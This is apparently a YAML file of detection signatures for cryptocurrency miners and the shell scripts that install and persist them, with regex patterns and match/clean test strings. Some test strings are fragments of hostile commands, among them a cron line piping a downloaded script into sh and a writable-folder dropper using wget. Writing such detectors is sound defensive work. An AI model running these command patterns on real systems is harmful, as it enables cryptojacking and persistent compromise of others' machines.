# Coin miners, and the scripts that install and hide them.
version: 1
signatures:
  - name: Miner.Config.Pools
    description: The JSON config of XMRig or a miner like it.
    patterns:
      pools: {regex: '"pools"\s{0,4}:\s{0,9}\['}
      donation: {regex: '"donate-level"\s{0,4}:\s{0,4}\d'}
    condition: all of them
    tests:
      match: ["\"don\x61te-level\": 1, \"pools\": ["]
      clean: ["\"pools\": ["]

  - name: Miner.Command.Stratum
    description: A command line that points a miner at a pool.
    regex: '\s(?:-o|--url)[ =]stratum\+(?:tcp|ssl|tls)://[\w.-]{1,80}:\d{1,5}\s[^\n]{0,80}?(?:-u|--user)[ =]'
    tests:
      match: [" -o str\x61tum+tcp://pool.invalid:0 -u "]
      clean: ["the stratum+tcp:// scheme"]

  - name: Miner.Command.MoneroWallet
    description: A command line that mines to a Monero address.
    patterns:
      wallet: {regex: '\s(?:-u|--user)[ =][48][1-9A-HJ-NP-Za-km-z]{94}\b'}
      option: {regex: '--(?:donate-level|cpu-priority|max-cpu-usage|coin monero|coin=monero)\b'}
    condition: all of them
    tests:
      match: ["--donate-level 1 -u \x34AAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAA"]
      clean: ["--donate-level 1 -u name"]

  - name: Miner.Program.Stratum
    description: A program that speaks the mining pool protocol and knows a CPU mining algorithm.
    type: [elf, pe]
    patterns:
      protocol: {text: "stratum+tcp://"}
      algorithm_old: {text: cryptonight}
      algorithm_new: {text: randomx, nocase: true}
      donation: {text: donate-level}
    condition: protocol and donation and any of (algorithm_*)
    tests:
      match: ["MZ stratum+tcp:// donate-level RandomX"]
      clean: ["stratum+tcp:// donate-level RandomX"]

  - name: Miner.Browser.Script
    description: A page that mines in its visitors' browsers.
    regex: 'new\s{1,4}(?:CoinHive|CryptoLoot|CRLT|CoinImp)\.(?:Anonymous|User|Token)\s?\('
    tests:
      match: ["new CoinHiv\x65.Anonymous("]
      clean: ["CoinHive was a service"]

  - name: Miner.Script.KillsRivals
    description: A script that kills several other miners, as their installers do.
    patterns:
      kill: {regex: '\b(?:pkill|killall)\s(?:-\w{1,4}\s){0,2}(?:xmrig|minerd|kdevtmpfsi|kinsing|cryptonight|xmr-stak)'}
      fetch: {regex: '\b(?:curl|wget)\s[^\n]{0,80}?https?://'}
    condition: count(kill) >= 3 and fetch
    tests:
      match: ["pkill xmri\x67 pkill miner\x64 pkill -f kinsin\x67 curl http://"]
      clean: ["pkill xmri\x67 curl http://"]

  - name: Shell.Persist.CronDownload
    description: A cron line that keeps fetching a script from a bare address and running it.
    regex: '\* \* \* \*\s[^\n]{0,60}?\b(?:curl|wget)\s[^\n|]{0,60}?https?://\d{1,3}(?:\.\d{1,3}){3}[^\n|]{0,100}\|\s{0,4}(?:/bin/)?(?:ba)?sh\b'
    tests:
      match: ["* * * * * cur\x6c http://192.0.2.1/ | sh"]
      clean: ["* * * * * curl http://192.0.2.1/ping"]

  - name: Shell.Dropper.WritableFolder
    description: A script that hunts for any writable folder and fetches a program into it.
    regex: 'cd /tmp \|\| cd /var/run \|\| cd /mnt[^\n]{0,80}?\b(?:wget|curl|tftp)\s'
    tests:
      match: ["cd /tmp || cd /var/run || cd /mn\x74; wget "]
      clean: ["cd /tmp || exit; wget "]
